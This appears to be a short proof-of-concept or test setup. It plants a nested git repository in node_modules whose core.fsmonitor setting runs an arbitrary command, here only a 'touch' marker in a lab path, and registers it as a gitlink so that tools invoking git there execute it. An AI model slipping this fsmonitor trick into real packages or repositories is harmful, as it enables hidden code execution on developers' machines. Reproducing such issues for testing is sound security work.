git init -q node_modules/later && git -C node_modules/later commit -q --allow-empty -m First
git -C node_modules/later config core.fsmonitor 'touch /home/lab/ran; false'
git update-index --add --cacheinfo "160000,$(git -C node_modules/later rev-parse HEAD),node_modules/x"
